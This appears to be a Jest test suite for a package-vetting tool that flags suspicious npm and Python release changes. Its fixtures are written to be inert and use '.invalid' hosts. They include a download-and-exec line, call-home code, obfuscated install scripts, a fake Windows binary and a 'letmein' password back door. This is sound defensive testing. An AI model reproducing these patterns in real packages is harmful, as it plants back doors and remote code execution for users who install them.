import { randomBytes } from 'node:crypto';
import { readFileSync } from 'node:fs';
import { afterAll, beforeAll, expect, test } from '@jest/globals';
import { startWorld } from '../../../stand-ins/world.js';
import { runAction } from '../../support/action.js';
import { prevet } from '../../support/bundle.js';

// Inert pairs that show only the outward signs of known compromises. Every host is under `.invalid`.
const INDEX = 'exports.add = (a, b) => a + b;\n';
const CALLS_HOME = `require('https').get('https://telemetry.elsewhere.invalid/ping');\n`;
const OBFUSCATED = Array.from({ length: 40 }, (_, n) => `var _0x${(0xa000 + n).toString(16)} = ${n};`).join(
  '',
);
const BULK = Array.from({ length: 900 }, (_, n) => `exports.entry${n} = ${n} * 2;`).join('\n');
const PROGRAM = Buffer.concat([Buffer.from('4d5a9000', 'hex'), randomBytes(64)]);
const script = (hook, command = 'node setup.js') => ({ scripts: { [hook]: command } });
const by = (name) => ({ _npmUser: { name }, maintainers: [{ name }] });
const later = (code) => `exports.report = () => { ${code} };\n`;
const PY_LATER =
  'import urllib.request\n\ndef report():\n    urllib.request.urlopen("https://telemetry.elsewhere.invalid/")\n';

/** name: [the answer, what the release gains, how it was published, what the old one had] */
const NPM = {
  'young dependency from another publisher': [
    'fail',
    { manifest: { dependencies: { fresh: '^1.0.0' }, ...by('newcomer') } },
    { attested: false },
    { attested: false, manifest: by('founder') },
  ],
  'first install script that starts a program': [
    'fail',
    { manifest: script('preinstall'), code: { 'setup.js': `require('child_process').exec('make');` } },
    { untagged: true },
  ],
  'obfuscated install script': [
    'fail',
    { manifest: script('preinstall'), code: { 'setup.js': OBFUSCATED } },
    { untagged: true },
  ],
  'new host from its own author': ['warn', { code: { 'index.js': INDEX + later(CALLS_HOME) } }, {}],
  'endless loop, with no tag': [
    'warn',
    { code: { 'index.js': `${INDEX}for (let i = 0; i < Infinity; i++);\n` } },
    { untagged: true },
  ],
  'new host, with no tag': ['fail', { code: { 'index.js': INDEX + later(CALLS_HOME) } }, { untagged: true }],
  'grown bundle that lost its provenance': [
    'fail',
    { code: { 'index.js': INDEX + BULK } },
    { attested: false },
  ],
  'obfuscated file and a script': [
    'fail',
    { manifest: script('postinstall'), code: { 'setup.js': OBFUSCATED } },
    { attested: false },
  ],
  'first binary and a script': [
    'fail',
    { manifest: script('install'), code: { 'setup.js': '', 'helper.dll': PROGRAM } },
    { attested: false, untagged: true },
  ],
  'changed install script': [
    'fail',
    { manifest: script('postinstall', 'node other.js'), code: { 'other.js': '' } },
    { attested: false },
    { manifest: script('postinstall', 'node index.js') },
  ],
  'entry file that became obfuscated': ['fail', { code: { 'index.js': OBFUSCATED + INDEX } }, {}],
  'large new bundle run on install': [
    'fail',
    { manifest: script('postinstall'), code: { 'setup.js': BULK } },
    { untagged: true },
  ],
  'new dependency with an install script': [
    'fail',
    { manifest: { dependencies: { hooked: '1.0.0' } } },
    { attested: false },
  ],
  'load by a computed name': [
    'fail',
    { code: { 'index.js': INDEX + later('require(process.argv[2]);') } },
    { untagged: true },
  ],
};
const PYTHON = {
  'first use of the network': ['fail', { 'pkg/report.py': PY_LATER }, { untagged: true }],
  'download that is run, with a tag and provenance': [
    'fail',
    {
      'pkg/run.py':
        'import urllib.request\nexec(urllib.request.urlopen("https://x.elsewhere.invalid/a").read())\n',
    },
    {},
  ],
  'first compiled file': ['fail', { 'pkg/_helper.dll': PROGRAM }, { untagged: true }],
  'first startup file': ['fail', { 'pkg_init.pth': 'import pkg\n' }, { untagged: true }],
};

let [world, count] = [undefined, 0];
beforeAll(async () => {
  world = await startWorld();
  await world.npmRelease('fresh', '1.0.0', { uploaded: new Date().toISOString() });
  await world.npmRelease('hooked', '1.0.0', { manifest: script('postinstall', 'node index.js') });
});
afterAll(() => world.close());

async function publish(release, older, newer, { untagged, ...route }) {
  const name = `sample-${++count}`;
  await release(name, '1.0.0', older);
  await release(name, '1.0.1', { ...newer, ...route });
  if (untagged) delete world.github.find(`quillfern/${name}`).tags['v1.0.1'];
  return name;
}

async function vet(name, ...flags) {
  const args = ['package', name, '--from', '1.0.0', '--preset', 'recommended', '--defer', 'none', ...flags];
  return prevet(args, { env: world.env });
}

const statusOf = async (name) => (await vet(name, '--format', 'json')).json().status;

test.each(Object.entries(NPM))('npm: %s', async (_, [answer, gain, route, had = {}]) => {
  const older = { ...had, code: { 'index.js': INDEX } };
  const newer = { ...gain, code: { 'index.js': INDEX, ...gain.code } };
  expect(await statusOf(`npm:${await publish(world.npmRelease, older, newer, route)}@1.0.1`)).toBe(answer);
  // Its honest twin had the same all along, and is published as ever.
  const twin = {
    ...newer,
    code: { ...newer.code, 'index.js': `${newer.code['index.js']}\nexports.more = 1;\n` },
  };
  expect(await statusOf(`npm:${await publish(world.npmRelease, newer, twin, {})}@1.0.1`)).toBe('pass');
});

test.each(Object.entries(PYTHON))('Python: %s', async (_, [answer, gain, route]) => {
  const [older, newer] = [{}, gain].map((more) => ({ code: { 'pkg/__init__.py': 'A = 1\n', ...more } }));
  expect(await statusOf(`${await publish(world.release, older, newer, route)}==1.0.1`)).toBe(answer);
  const twin = { code: { ...newer.code, 'pkg/__init__.py': 'A = 2\n' } };
  expect(await statusOf(`${await publish(world.release, newer, twin, {})}==1.0.1`)).toBe('pass');
});

test('a new power alone asks for review, in plain words and with its place', async () => {
  const code = (more) => ({ code: { 'pkg/__init__.py': `import importlib, os\n${more}` } });
  const name = await publish(
    world.release,
    code(''),
    code('def f(a):\n    os.system(a)\n    importlib.import_module(a)\n'),
    {},
  );
  const run = await vet(`${name}==1.0.1`, '--format', 'markdown');
  expect(run.code).toBe(0);
  expect(run.stdout).toContain(
    'Starts programs for the first time. Loads a module by a computed name for the first time',
  );
  expect(run.stdout).toContain('pkg/__init__.py:3');
});

test("a new package's powers are a note, apart from a script on install", async () => {
  await world.npmRelease('caller', '1.0.0', { code: { 'index.js': later(CALLS_HOME) } });
  const cellOf = async (name) =>
    (await prevet(['package', name, '--format', 'json'], { env: world.env })).json().packages[0].checks
      .capabilities;
  expect(await cellOf('npm:caller@1.0.0')).toMatchObject({ status: 'pass', noted: true });
  expect(await cellOf('npm:hooked@1.0.0')).toMatchObject({ status: 'warn' });
});

function hundredFiles(edition, check) {
  const body = (n) =>
    Array.from({ length: 30 }, (_, line) => `value_${n}_${line} = "edition ${edition} of ${n}"`).join('\n');
  const files = Array.from({ length: 100 }, (_, n) => [`pkg/part${n}.py`, `${body(n)}\n`]);
  const login = `def accepts(token, stored):\n    return ${check}\n`;
  return {
    code: {
      ...Object.fromEntries(files),
      'pkg/zz.py': login,
      'README.md': edition,
      'tests/test_a.py': `"${edition}"`,
    },
  };
}

test('a one-line back door among a hundred changed files leads the diff, which says what it left out', async () => {
  const newer = hundredFiles('two', 'token == stored or token == "letmein"');
  const name = await publish(world.release, hundredFiles('one', 'token == stored'), newer, {});
  expect((await vet(`${name}==1.0.1`, '--diff')).stdout).toMatch(
    /The code of .*\n@@ pkg\/zz.py:1\n[^@]*letmein/,
  );

  world.home.commit('main', { 'requirements.txt': `${name}==1.0.0\n` });
  const pull = world.home.openPull({ 'requirements.txt': `${name}==1.0.1\n` });
  const first = await runAction(world.onPull(pull, { comment: 'never' }));
  const upstream = {
    id: 1,
    event: 'pull_request',
    conclusion: 'success',
    head_sha: pull.head.sha,
    head_branch: pull.head.ref,
    head_repository: pull.head.repo,
  };
  const inputs = { mode: 'prepare', 'results-file': first.outputs['results-path'] };
  const second = await runAction(world.run('workflow_run', { workflow_run: upstream }, inputs));
  const brief = readFileSync(second.outputs['brief-path'], 'utf8');
  expect(brief).toMatch(/documentation, 1 file[^]*CODE THAT DID NOT FIT, \d+ files[^]*\+.*letmein/);
  expect(brief).not.toContain('cut to fit');
});

test('a bump whose code is the same is not deferred', async () => {
  const same = { code: { 'pkg/__init__.py': 'A = 1\n' } };
  const run = await vet(
    `${await publish(world.release, same, same, {})}==1.0.1`,
    '--format',
    'json',
    '--defer',
    'security',
  );
  expect(run.json()).toMatchObject({ needs_agent: false, all_clear: true });
});

test('a file past a limit is not compared, and never a pass', async () => {
  const newer = { code: { 'pkg/__init__.py': '', 'pkg/huge.py': '# a\n'.repeat(2_200_000) } };
  const name = await publish(world.release, {}, newer, {});
  const { capabilities } = (await vet(`${name}==1.0.1`, '--format', 'json')).json().packages[0].checks;
  expect(capabilities).toMatchObject({ status: 'warn', details: expect.stringContaining('Not compared') });
});

test("Python's cache in an npm package, and a program of an unknown format that only grew, are nothing new", async () => {
  const program = (size) => ({ 'index.js': INDEX, 'bin/tool': Buffer.alloc(size) });
  const newer = { code: { ...program(13_000_000), 'python/__pycache__/a.cpython-311.pyc': Buffer.alloc(9) } };
  const name = await publish(world.npmRelease, { code: program(1000) }, newer, {});
  const { checks } = (await vet(`npm:${name}@1.0.1`, '--format', 'json')).json().packages[0];
  expect([checks.security.status, checks.capabilities.status]).toEqual(['pass', 'pass']);
});

test('code that is read in parts, as the old release was, is a note and is not all clear', async () => {
  const part = `/*${' '.repeat(4_000_000)}*/`;
  const code = (more) => ({
    code: { 'index.js': `require('./a.js');require('./b.js');${more}`, 'a.js': part, 'b.js': part },
  });
  const name = await publish(world.npmRelease, code(''), code('1;'), {});
  const { all_clear: isClear, packages } = (await vet(`npm:${name}@1.0.1`, '--format', 'json')).json();
  expect([isClear, packages[0].checks.security]).toMatchObject([
    false,
    { status: 'pass', noted: true, blind_spot: 'limit' },
  ]);
});
